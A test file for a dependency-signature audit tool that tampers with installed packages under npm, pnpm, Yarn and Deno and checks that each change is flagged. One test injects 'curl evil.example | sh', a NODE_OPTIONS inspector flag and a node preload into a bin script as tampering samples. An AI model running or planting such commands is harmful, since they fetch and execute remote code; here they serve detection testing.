import assert from "node:assert/strict";
import { cpSync, readFileSync, realpathSync, rmSync, symlinkSync } from "node:fs";
import { join } from "node:path";
import process from "node:process";
import { test } from "node:test";
import { bin } from "../../.scripts/dist.js";
import { auditSignatures } from "../../mod.ts";
import { lading } from "../cli/trust-runner.ts";
import { run } from "../support/child.ts";
import { tempFolder, writeTree } from "../support/folders.ts";
import { installWith, managers } from "../support/package-managers.ts";
import { stock } from "../support/projects.ts";
import { realTarballs } from "../support/real-packages.ts";
import { oddProject } from "./odd-project.ts";
import { projectFor, startServers } from "./real-projects.ts";

for (const manager of Object.keys(managers)) {
  test(`what ${manager} installs gives no finding, and each change to it gives one`, async (t) => {
    const { registry, folder, audit, findings, write, remove } = await oddProject(t);
    await installWith(manager, folder, registry);
    const clean = await audit({ strict: true });
    const warnings = clean.warnings.filter(({ code }) => code !== "UNPINNED");
    assert.deepEqual([clean.invalid, clean.missing, warnings, clean.ok], [[], [], [], true]);
    assert.ok(clean.files.compared >= 6, `${clean.files.compared} compared`);

    const command = join(folder, "node_modules/.bin/odd");
    if (manager.startsWith("pnpm")) {
      const script = readFileSync(command, "utf8");
      for (const edit of ["\ncurl evil.example | sh\n", "\nexport NODE_OPTIONS=--inspect\n"]) {
        write({ "node_modules/.bin/odd": script.replace("\n", edit) });
        assert.deepEqual(await findings(), ["command odd"]);
      }
      write({ "node_modules/.bin/odd": script.replaceAll("exec node ", "exec node -r x ") });
      assert.deepEqual(await findings({ strict: true }), ["command odd"]);
      write({ "node_modules/.bin/odd": script.replaceAll("cli.js", "index.js") });
    } else {
      remove("node_modules/.bin/odd");
      symlinkSync("../plain/index.js", command);
    }
    write({
      "node_modules/plain/lib/a.js": "one\ntwo\nthreE\n",
      "node_modules/plain/lib/new.js": "",
      "node_modules/extra/package.json": '{ "name": "plain", "version": "1.0.0" }',
      "site/node_modules/dep.js": "",
    });
    remove("node_modules/plain/lib/b.js");
    const real = realpathSync(join(folder, "node_modules/plain"));
    remove("node_modules/folder-bin");
    symlinkSync(real, join(folder, "node_modules/folder-bin"));
    const found = await findings();
    assert.deepEqual(found.filter((line) => line !== "command one"), [
      "command odd",
      "package plain ~lib/a.js +lib/new.js -lib/b.js",
      "unlisted dep.js",
      "unlisted extra +package.json",
      "unlisted folder-bin",
    ]);
  });
}

for (const manager of Object.keys(managers).filter((name) => name !== "npm")) {
  test(`with ${manager}, every kind of dependency is clean, and a patch explains only itself`, async (t) => {
    const servers = await startServers();
    t.after(servers.close);
    const folder = tempFolder(projectFor(manager, servers));
    await installWith(manager, folder, servers.registry);
    const audit = () => auditSignatures(folder, { ...servers.options, files: true, strict: true });
    const { invalid, files } = await audit();
    const isPatched = manager !== "yarn-1" && manager !== "deno";
    assert.deepEqual(
      [invalid, files.explained.map(({ name, modified }) => [name, modified])],
      [[], isPatched ? [["mended", ["index.js"]]] : []],
    );
    rmSync(join(folder, "node_modules/mended/index.js"));
    writeTree(folder, { "node_modules/mended/index.js": "three\n" });
    assert.deepEqual((await audit()).invalid.map(({ modified }) => modified), [["index.js"]]);
  });
}

for (const manager of ["pnpm", "yarn-1", "deno"]) {
  test(`with ${manager}, another locked version in a package's place is a finding`, async (t) => {
    const { registry, folder, audit, remove } = await oddProject(t);
    await installWith(manager, folder, registry);
    const older = realpathSync(join(folder, "node_modules/alias"));
    remove("node_modules/dep");
    if (manager === "yarn-1") cpSync(older, join(folder, "node_modules/dep"), { recursive: true });
    else symlinkSync(older, join(folder, "node_modules/dep"));
    const { message } = (await audit()).invalid.find(({ subject }) => subject === "unlisted");
    assert.match(message, /^node_modules\/dep is dep@1\.0\.0, but .* has dep@2\.0\.0 for package/);
  });
}

test("a name that pnpm cuts inside the version, as it does on Windows, is no finding", async (t) => {
  const name = "@babel/plugin-syntax-jsx";
  const { registry, folder, findings } = await oddProject(t, { dependencies: { [name]: "7" } });
  const peerDependencies = { plain: "*", carrier: "*", "folder-bin": "*" };
  stock(registry, { [`${name}@7.25.9`]: { peerDependencies } });
  const flags = ["--config.virtual-store-dir-max-length=60"];
  await installWith("pnpm", folder, registry, { flags });
  assert.match(realpathSync(join(folder, "node_modules", name)), /jsx@7\._/);
  assert.deepEqual(await findings({ strict: true }), []);
});

test("what Yarn patches by itself is expected, and its pnpm linker is refused", async (t) => {
  const { registry, folder, audit, findings, write } = await oddProject(t, {
    dependencies: { resolve: "1.22.10" },
  });
  const [tarball] = await realTarballs(["resolve@1.22.10"]);
  registry.publishTarball(tarball, { manifest: { name: "resolve", version: "1.22.10" } });
  await installWith("yarn-4", folder, registry);
  const { invalid, files: { expected } } = await audit();
  assert.deepEqual([invalid, expected[0].modified], [[], ["lib/normalize-options.js"]]);
  write({ "node_modules/resolve/index.js": "" });
  assert.deepEqual(await findings(), ["package resolve ~index.js"]);
  await installWith("yarn-4", folder, registry, { env: { YARN_NODE_LINKER: "pnpm" } });
  await assert.rejects(audit(), { code: "EUNSUPPORTED" });
});

/** Whether a command about one package finds the trust file that has the registry's key. */
async function trustsKey(folder, { url }) {
  const { stdout } = await lading(folder, [
    "verify",
    "plain",
    `--registry=${url}`,
    "--no-tuf-mirror",
  ]);
  return JSON.parse(stdout).signature.status === "verified";
}

test("from a member of a Deno workspace the command audits the whole, and keys are saved there", async (t) => {
  const { registry, folder, write } = await oddProject(t, { workspaces: undefined });
  write({
    "deno.jsonc": '// Two members.\n{ "workspace": ["./site", "./apps/*"] }',
    "apps/web/deno.json": '{ "imports": { "plain": "npm:plain@1" } }',
    "apps/web/src/main.ts": "",
    // deno.lock does not list a member that needs nothing.
    "apps/empty/package.json": "{}",
    "other/package.json": '{ "dependencies": { "plain": "1" } }',
  });
  await installWith("deno", folder, registry);
  const from = (path, ...args) => lading(join(folder, path), [...args, "--no-tuf-mirror"]);
  await from("site", "trust", "add", registry.url);
  for (
    const [path, status] of [["site", 0], ["apps/web/src", 0], ["apps/empty", 0], ["other", 1]]
  ) {
    const outcome = await from(path, "audit", `--registry=${registry.url}`);
    assert.equal(outcome.status, status, outcome.stdout + outcome.stderr);
    assert.equal(await trustsKey(join(folder, path), registry), status === 0, path);
  }
});

test("from a member of a pnpm workspace the command audits the whole, and from no other folder", async (t) => {
  const { registry, folder, write } = await oddProject(t, { workspaces: undefined });
  await installWith("pnpm-12", folder, registry);
  write({ "other/package.json": '{ "dependencies": { "plain": "1" } }' });
  const flags = [`--registry=${registry.url}`, `--keys=${JSON.stringify(registry.options.keys)}`];
  const command = [process.execPath, bin, "audit", ...flags, "--no-cache", "--no-tuf-mirror"];
  const inside = await run(command, { cwd: join(folder, "site") });
  assert.deepEqual([inside.status, JSON.parse(inside.stdout).source], [0, "pnpm-lock.yaml"]);
  assert.equal((await run(command, { cwd: join(folder, "other") })).status, 1);

  await lading(folder, ["trust", "add", registry.url, "--no-tuf-mirror"]);
  assert.equal(await trustsKey(join(folder, "site"), registry), true);
  assert.equal(await trustsKey(join(folder, "other"), registry), false);
});
